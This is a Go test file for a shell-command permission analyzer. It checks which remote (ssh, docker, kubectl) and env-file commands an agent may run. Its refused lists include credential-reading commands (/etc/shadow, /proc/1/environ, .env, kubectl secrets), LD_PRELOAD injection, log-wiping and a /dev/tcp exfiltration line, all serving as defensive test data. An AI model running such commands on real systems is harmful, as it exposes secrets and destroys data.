package shell

import (
	"slices"
	"testing"

	"github.com/precedent/precedent/toolcall/need"
)

func prefixCommands(prefix string, commands ...string) []string {
	var prefixed []string
	for _, command := range commands {
		prefixed = append(prefixed, prefix+" "+quoteWord(command))
	}
	return prefixed
}

func TestReadOnlyRemoteCommandsShareOneWidth(t *testing.T) {
	w := newFixture(t)
	for _, launcher := range []string{
		"ssh me@a.example", "docker exec a sh -c", "docker compose exec -T a bash -c", "kubectl exec -it a -n b -- sh -c",
	} {
		w.expectCoverage(t, prefixCommands(launcher, "uptime"), prefixCommands(launcher,
			"ls -la /srv; df -h", "tail -n 5 /var/log/*.log | grep -c a", "systemctl status a | head -3", "ps aux",
			"cd /srv && docker compose -f a.yml logs --tail 5 b 2>&1", "journalctl -u a -n 5", "cat /home/dev/a.txt",
			"find /srv -name '*.py'", "cd /srv && git log --oneline -5", "awk '{print $1}' a.txt",
			"cat /etc/os-release /etc/nginx/nginx.conf",
		), prefixCommands(launcher,
			"echo a > /srv/a", "rm a", "sed -i s/a/b/ a", "systemctl restart a", "sudo ls", "reboot", "docker rm a",
			"cat .env", "cd ~/.ssh && cat config", "cat .e*", "cat /root/.s*/a.log", "grep -r a /srv", "cat etc/shadow",
			"cat ../../etc/shadow", "cat /proc/1/environ", "cd /proc/1; cat environ", "find . -exec cat {} +",
			"ls | xargs cat", "env", "set", "export -p", "printenv DATABASE_URL", "echo $DATABASE_URL", "ps eww",
			"docker inspect a", "kubectl get secrets -o yaml", "git show HEAD", "git log -p", "curl https://b.example",
			"./systemctl status a", "PATH=. ls", "LD_PRELOAD=a.so systemctl status a", "docker -H b.example ps",
			"journalctl --vacuum-time=1s", "python3 -c 1", "ls; tool", "ssh b.example ls", "find . -delete", "ls $(tool)",
			"cat /etc/environment", "cat /etc/default/a", "cd /etc/wireguard; cat a.conf", "cat etc/mysql/debian.cnf",
			"psql -c 'select 1'", "npm test", "git pull", "cat a > /dev/tcp/b.example/80",
		))
	}
}

func TestRemoteWidthNamesItsTarget(t *testing.T) {
	w := newFixture(t)
	w.expectCoverage(t, []string{"ssh me@a.example uptime", "docker exec a ls", "docker compose exec a ls",
		"kubectl exec a -- ls"},
		[]string{"ssh -o ConnectTimeout=5 me@a.example ls -la /srv", "docker exec -it a cat /etc/hosts",
			"kubectl exec -it a -- df -h"},
		[]string{"ssh me@b.example ls", "ssh root@a.example ls", "ssh -p 2 me@a.example ls", "ssh me@a.example -p 2 ls",
			"ssh -o ProxyCommand=a me@a.example ls", "ssh -L 1:b:2 me@a.example ls", "ssh -A me@a.example ls",
			"ssh me@a.example", "./ssh me@a.example ls", "cat a.txt | ssh me@a.example cat", `ssh me@a.example "ls $A"`,
			"ssh me@a.example ls ';' reboot", "docker exec b ls", "docker exec -u root a ls", "docker run a ls",
			"docker exec -e LD_PRELOAD=a.so a ls", "docker exec --privileged a ls", "docker -H b exec a ls",
			"DOCKER_HOST=b docker exec a ls", "cd src && docker compose exec a ls", "kubectl exec b -- ls",
			"kubectl exec a -n b -- ls", "kubectl --context b exec a -- ls", "kubectl exec a -- rm -- ls"})
	w.expectCoverage(t, []string{"docker exec -w /etc a ls"}, []string{"docker exec -w /etc a cat hosts"},
		[]string{"docker exec -w /etc a cat shadow"})
}

func TestRemoteQueriesAndChecksVary(t *testing.T) {
	newFixture(t).expectCoverage(t,
		[]string{"docker exec a psql -d b -c 'select 1'", "docker exec a mypy src/a.py", "docker exec a npm run lint",
			`ssh a.example "sqlite3 a.db 'select 1'"`, "vendor/bin/sail artisan test", "docker exec a node a.js 1"},
		[]string{"docker exec -i a psql -d b <<E\nselect 2\nE", "docker exec a mypy --strict src/b.py",
			`ssh a.example "sqlite3 a.db .tables"`, "vendor/bin/sail artisan test --filter A"},
		[]string{"docker exec a psql -d c -c 'select 1'", "docker exec b psql -d b -c 'select 1'", "psql -d b -c 'select 1'",
			"docker exec a psql -d b -c 'update t set a = 1'", "docker exec a psql -d b -f a.sql", "docker exec a ls",
			"docker exec -i a psql -d b < a.txt", "docker exec a mypy .env", "docker exec a npm run deploy",
			`ssh a.example "cd /b && sqlite3 a.db 'select 1'"`, "vendor/bin/sail artisan migrate", "docker exec a node a.js 2",
			"vendor/bin/sail artisan test --env=production", "vendor/bin/sail down"})
}

func TestChecksVaryBehindEnvironmentLauncher(t *testing.T) {
	newFixture(t).expectCoverage(t,
		[]string{"nix develop -c go test ./a", "conda run -n a pytest", "uv run --with a pytest", "python3 a.py",
			"doppler run -c dev pytest"},
		[]string{"nix develop -c go test -run B ./b", "conda run -n a pytest -k b", "uv run --with a pytest -k b"},
		[]string{"nix develop -c go run .", "nix develop .#b -c go test ./a", "go test ./a", "conda run -n b pytest",
			"uv run --with b pytest", "uv run --with a python3 a.py", "uv run --with a pytest -p b",
			"uv run --with a --with b pytest", "nix develop -c go test -exec b ./a", "doppler run -c dev pytest -k b"})
}

func TestEnvironmentFileIsPassedToOneProgram(t *testing.T) {
	w := newFixture(t, ".env.local", "link -> .env")
	commands := []string{
		"node --env-file=.env a.js", "bun test --env-file .env", "uv run --env-file .env pytest",
		"docker run --rm --env-file .env a", "docker run --env-file .env a npm test", "dotenv -e .env -- npm test",
		"docker compose --env-file .env up -d", "tool serve --env-file .env",
	}
	w.expectAction(t, need.PassSecret, commands...)
	w.expectRemembered(t, commands...)
	w.expectCoverage(t, append(commands, "node --env-file=.env.example b.js"),
		[]string{"bun test --env-file .env src/config.test.ts", "uv run --env-file .env pytest -k a"},
		[]string{"node --env-file=.env b.js", "node --env-file=.env.local a.js", "docker run --env-file .env b"})
	w.expectAction(t, need.ReadSecret,
		"node --env-file=.env -p process.env", "echo 1 | node --env-file=.env", "node --env-file=.env a.js link",
		"echo 1 > a.js; node --env-file=.env a.js", "cat .env; node --env-file=.env a.js", "bun --env-file=.env run env",
		"node --env-file=.env a.js; cat .env", "node --env-file ~/.ssh/id_rsa a.js", "uv run --env-file .env printenv A",
		"python3 -c 1; uv run --env-file .env python3 -c 1", "uv run --env-file .env cat a.txt", "cat --env-file .env",
		"docker run --env-file .env a env", "docker run --env-file .env a sh -c ls", "dotenv -e .env -p A",
		"docker run --env-file .env a node -p 1", "docker run --env-file .env --entrypoint env a",
		"docker compose --env-file .env config", "dotenv -e .env -- env", "dotenvx get -f .env",
		"ssh a.example node --env-file=.env a.js", "docker run --env-file .env -v ./.env:/a:ro a")
}

func TestWidenedNeedKeepsOriginalForRefusals(t *testing.T) {
	w := newFixture(t)
	for command, action := range map[string]string{
		"ssh a.example ls": need.RunOpaque, "docker exec a ls": need.Run, "node --env-file=.env a.js": need.ReadSecret,
	} {
		if !slices.ContainsFunc(w.analyzeCommand(command), func(n need.Need) bool {
			return len(n.IndirectNeeds) == 1 && n.IndirectNeeds[0].Action() == action
		}) {
			t.Errorf("%q: expected an indirect need with the action %s", command, action)
		}
	}
}

func TestRefusalOfRemoteFileAppliesToOtherReaders(t *testing.T) {
	w := newFixture(t)
	refused := w.analyzeCommand("ssh a.example 'cat /srv/a.txt'")[0].Capability
	for command, expected := range map[string]bool{
		"ssh a.example tail -n 1 /srv/a.txt": true, "ssh a.example 'ls; grep b /srv/a.txt | head'": true,
		"ssh a.example cat /srv/b.txt": false, "ssh b.example cat /srv/a.txt": false,
	} {
		overlaps := slices.ContainsFunc(w.analyzeCommand(command), func(n need.Need) bool {
			return need.OverlapsRefusal(refused, n.Capability)
		})
		if overlaps != expected {
			t.Errorf("%q: overlap is %t, expected %t", command, overlaps, expected)
		}
	}
}

func TestRemoteAndSecretDescriptions(t *testing.T) {
	w := newFixture(t)
	for command, expected := range map[string][]string{
		"ssh a.example cat a.txt": {
			"read `./a.txt` through `ssh a.example`", "run any read-only command through `ssh a.example`",
		},
		"cd src && docker compose exec a ps aux": {
			"run `ps aux` through `docker compose exec a` in ./src",
			"run any read-only command through `docker compose exec a` in ./src",
		},
		"bun test --env-file=.env": {"pass the secret file ./.env to `bun test`"},
	} {
		var descriptions []string
		for _, width := range w.analyzeCommand(command)[0].Widths() {
			descriptions = append(descriptions, Describe(width.Capability))
		}
		if !slices.Equal(descriptions, expected) {
			t.Errorf("%q: got %q, expected %q", command, descriptions, expected)
		}
	}
}
